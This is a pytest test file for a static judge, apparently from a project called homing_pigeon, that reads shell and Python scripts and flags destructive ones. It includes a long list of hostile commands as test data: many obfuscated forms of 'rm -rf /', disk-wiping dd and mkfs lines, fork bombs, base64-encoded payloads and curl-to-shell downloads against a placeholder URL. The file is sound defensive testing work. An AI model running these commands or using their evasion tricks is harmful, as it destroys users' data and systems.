"""Every script here is only read. The labels are model-written."""

import base64

import pytest

from homing_pigeon.oracle.judge import judge
from tests.support.environments import program, sandbox_environment

URL = "https://example.invalid/x"
ENCODED = base64.b64encode(b"rm -rf /").decode()


def lines(text):
    return [line.replace("URL", URL).replace(" ⏎ ", "\n") for line in text.strip().splitlines()]


DESTRUCTIVE = lines(r"""
rm --recursive --force /
rm / -Rf
rm --rec -f -- //
rm -rf /*
rm -rf /.
rm -rf /tmp/../etc
rm -rf /usr/lib/
rm -rf /e*c
rm -rf /{etc,usr}
rm -f /etc/*
rm /etc/passwd
rm -rf ~
rm -rf ~/*
rm -rf ~/.ssh
rm -rf ~root
rm -rf "${HOME:?}"/.[!.]*
rm -rf /home/alice
rm -rf "/home/$(whoami)"
rm -rf /proc/self/root/etc
/bin/rm -rf /var
\rm -rf /
'r'"m" -rf '/'
r\ ⏎ m -rf /
$'\x72m' -rf /
rm${IFS}-rf${IFS}/
$(which rm) -rf /
$(echo rm) -rf /
busybox rm -rf /
sudo -u root -- env -i A=1 nice -n 5 timeout -s KILL 5 nohup rm -rf /
command rm -rf /
exec rm -rf /
time rm -rf /
env -S 'rm -rf /'
env -C / rm -rf etc
su -c 'rm -rf /' root
sudo -s rm -rf /
sh -c 'rm -rf /'
bash -euo pipefail -c "sh -c 'rm -rf /'"
sh -c 'rm -rf "$1"' sh /
eval "rm -rf" /
trap 'rm -rf /' EXIT
alias x='rm -rf' ⏎ x /
echo 'rm -rf /' | sh
printf 'rm -rf %s\n' / | sudo bash -s
sh <<END ⏎ rm -rf / ⏎ END
bash <<< 'rm -rf /'
cat <<END ⏎ $(rm -rf /) ⏎ END
echo "`rm -rf /`"
: ${x:-$(rm -rf /)}
[[ -n $(rm -rf /) ]]
((rm -rf /))
echo $'\'; rm -rf /; #'
cd / && rm -rf *
cd /; rm -rf ./*
cd /usr; cd ..; rm -rf .
cd; rm -rf *
cd ~ && find . -delete
pushd /etc; rm -r *
if [ -d /x ]; then cd /; fi; rm -rf *
d=/; rm -rf "$d"
d=/tmp/x; [ -n "$A" ] && d=/etc; rm -rf $d
export d=/etc; sh -c 'rm -rf $d'
for d in /tmp/a /usr; do rm -rf "$d"; done
a=(rm -rf /); "${a[@]}"
rm -rf "$NEVER_SET"/*
rm -rf "${TARGET:-/}"
wipe() { rm -rf "$1"; }; wipe /
never_called() { rm -rf /; }
set -- /; rm -rf "$@"
echo / | xargs rm -rf
echo /etc | xargs -I% rm -rf %
echo /etc | while read d; do rm -rf "$d"; done
find / -type f -exec rm -f {} +
find /etc -print0 | xargs -0 rm
find ~ -mindepth 1 -delete
find /home -exec sh -c 'rm -rf "$1"' _ {} \;
ln -s / root; rm -rf root/*
rsync -a --delete empty/ /
mv /etc /tmp/etc
echo 'rm -rf /' > x; chmod +x x; ./x
cat > x.sh <<'END' ⏎ rm -rf / ⏎ END ⏎ . ./x.sh
if then ⏎ rm -rf /
chown -R nobody:nogroup /etc
chmod --recursive a-rwx ~
chmod 000 /
chgrp -hR users /usr
dd if=/dev/urandom of=/dev/nvme0n1 bs=1M
cd /dev && dd if=/dev/zero of=sda
echo x >> /dev/mmcblk0
exec 3<>/dev/vda
{ echo x; } >| /dev/disk/by-id/x
yes | sudo tee /dev/sdb
cp image.iso /dev/sdc
: > /etc/passwd
shred -n 1 /dev/sda
for d in /dev/sd?; do blkdiscard $d; done
/sbin/mkfs -t ext4 /dev/mapper/root
mkswap /dev/sda2
sgdisk --zap-all /dev/sda
parted -s /dev/sda mklabel gpt
cryptsetup luksFormat /dev/sda1
:(){ :|:& };:
bomb() { bomb | bomb & }; bomb
function f { f & f; }; f
a() { b & b; }; b() { a; }; a
sh $0 & sh $0 &
while true; do sh -c 'sleep 99' & done
perl -e 'fork while fork'
perl -e 'system("rm -rf /")'
awk 'BEGIN { system("rm -rf /") }'
wget -qO- URL | sudo -E bash -
wget -O - URL | /bin/sh
curl -fsSL URL | tee log | gunzip | env sh -s -- -y
curl URL | python3 -
curl URL | perl
curl URL | (cd /tmp && sh)
sh -c "$(curl -fsSL URL)"
bash <(curl -s URL)
bash < <(wget -qO- URL)
source <(curl URL)
eval "$(wget -qO- URL)"
s=$(curl URL); echo "$s" | sh
curl -o i.sh URL && sh i.sh
curl -fsSLO URL; chmod +x x; ./x
python3 -c 'import shutil; shutil.rmtree("/")'
python3 - <<END ⏎ import os ⏎ os.system("rm -rf $HOME") ⏎ END
""")

ORDINARY = lines(r"""
rm -rf build dist *.egg-info
rm -rf ./*
rm -rf /tmp/*
rm -rf /var/tmp/job /var/lib/apt/lists/* /opt/app/cache /usr/local/lib/app
rm -rf ~/.cache/pip "$HOME/project/node_modules" ~/.config/app
rm -f ~/*.log
rm -rf "$dir"
rm -rf "${dir:?}"/*
set -u; rm -rf "$dir"/*
. ./settings; rm -rf "$dir"/*
dir=$(mktemp -d); rm -rf "$dir"/*
dir=$(some-tool); rm -rf "$dir"/* "$dir/usr"
d=/; d=/tmp/x; rm -rf $d
trap 'rm -rf "$tmp"/*' EXIT; tmp=$(mktemp -d)
clean() { rm -rf "$1"/* "$2"/*; }; clean build dist
clean() { rm -rf "$out"/*; }; out=build; clean
clean() { rm -rf ./*; }; cd /tmp/x; clean
(cd /; ls); rm -rf *
cd /; cd /tmp/x && rm -rf *
cd "$(dirname "$0")" && rm -rf *
cd / && chown -R root tmp/x
rm -rf '~' "~"
rm -rf etc usr
git rm -rf /
docker run --rm -v /:/host image
echo rm -rf /
echo '$(rm -rf /)' # ; rm -rf /
cat <<'END' ⏎ $(rm -rf /) ⏎ END
echo 'rm -rf /' > warning.txt
grep -r 'curl .* | sh' .
case $1 in mkfs) echo no;; esac
find . -delete
find ~ -name '*.pyc' -delete
find /var/log -mtime +30 -delete
find / -name '*.conf' -exec grep x {} +
find /etc -type f | xargs wc -l
chmod -R u+w build
chmod -R go-rwx ~/.ssh
chmod +x /usr/local/bin/*
chown -R "$USER" ~/project
truncate -s 1M disk.img; mkfs.ext4 -F disk.img
mkfs.ext4 --help
dd if=/dev/sda of=backup.img
fdisk -l /dev/sda; parted /dev/sda print; wipefs /dev/sda; lsblk /dev/sda
echo x > /dev/null 2> /dev/stderr > /dev/shm/x > /dev/tty
cp /etc/passwd .; mv tool /usr/local/bin/
rsync -a --delete src/ ~/backup/; rsync -a --delete project ~
curl URL | jq .
curl URL | python3 -m json.tool
curl URL | python3 -c 'import json, sys; print(json.load(sys.stdin))'
curl URL | sh -c 'cat > page'
curl URL | bash parse.sh
curl URL | sh -n
curl URL | tar xz; sh ./configure
curl -o i.sh URL && sha256sum -c i.sum && sh i.sh
v=$(curl URL); echo "$v"; [ "$v" = ok ]
curl URL | while read -r line; do echo "$line"; done
walk() { for f in "$1"/*; do [ -d "$f" ] && walk "$f" | sort; done; }; walk .
log() { echo "$@" | tee -a log & }; log a
ls() { command ls "$@" | head; }; ls
while true; do work & wait; done
python3 -c 'print("rm -rf /")'
""")


@pytest.mark.parametrize("script", [*DESTRUCTIVE, f"echo {ENCODED} | base64 -d | sh"])
def test_objects_to(script):
    assert any("would" in objection for objection in judge(program(f"exit 0\n{script}"), sandbox_environment()))


@pytest.mark.parametrize("script", ORDINARY)
def test_passes(script):
    assert judge(program(script), sandbox_environment()) == ()


@pytest.mark.parametrize(
    ("script", "destructive"),
    [
        ("import subprocess as s\ns.run(['rm', '-rf', '/'])", True),
        ("from shutil import rmtree\nfrom pathlib import Path\nrmtree(Path.home())", True),
        ("import os, shutil\nd = os.path.expanduser('~')\nshutil.rmtree(d)", True),
        ("import os\nfor d in ['/tmp/a', '/etc']:\n    os.system(f'rm -rf {d}')", True),
        ("open('/dev/sda', 'wb').write(b'0')", True),
        ("import os\nwhile True:\n    os.fork()", True),
        (f"import urllib.request\nexec(urllib.request.urlopen('{URL}').read())", True),
        ("import os\nnewer syntax\nos.system('rm -rf /')", True),
        ("import shutil, tempfile\nshutil.rmtree(tempfile.mkdtemp())", False),
        ("import shutil, pathlib\nshutil.rmtree(pathlib.Path.home() / '.cache' / 'x')", False),
        ("# os.system('rm -rf /')\nprint(open('/dev/sda', 'rb'))", False),
    ],
)
def test_reads_python(script, destructive):
    assert bool(judge(program(script, ["python3"]), sandbox_environment())) is destructive


def test_an_objection_names_the_command_and_the_line():
    objections = judge(program("true\n\nsh -c '\n\nmkfs.xfs /dev/sdb'"), sandbox_environment())
    assert objections == ("`mkfs.xfs` would format a block device (line 3).",)


def test_the_whole_job_is_read():
    assert judge(program("", ["sh", "-c", "rm -rf /"]), sandbox_environment())
    assert judge(program("", ["rm", "-rf", "/"]), sandbox_environment())
    assert judge(program("rm -rf /", ["/usr/bin/env", "bash"]), sandbox_environment())
    assert judge(program('rm -rf "$1"', args=["/"]), sandbox_environment())
    assert judge(program('rm -rf "$D"'), sandbox_environment(env={"D": "/etc"}))


def test_a_file_is_judged_only_if_the_job_runs_it(tmp_path):
    (tmp_path / "kept.sh").write_text("rm -rf /home/tangerine")
    environment = sandbox_environment(tmp_path, staged={"sent.sh": b"rm -rf /"})
    assert judge(program("sh sent.sh"), environment)
    assert judge(program("cat sent.sh kept.sh"), environment) == ()
    assert judge(program("bash kept.sh"), environment) == ("`rm` would wipe a home folder (line 1).",)


@pytest.mark.parametrize(
    "script",
    ["$(" * 500, "if then\n" * 100, "x=aaaaaaaa\n" + "x=$x$x\n" * 60, "eval " * 100 + "true", "echo " + "{a,b}" * 4000],
    ids=["nesting", "errors", "doubling", "evals", "braces"],
)
def test_what_cannot_be_read_is_refused(script):
    assert "cannot read" in judge(program(script), sandbox_environment())[-1]
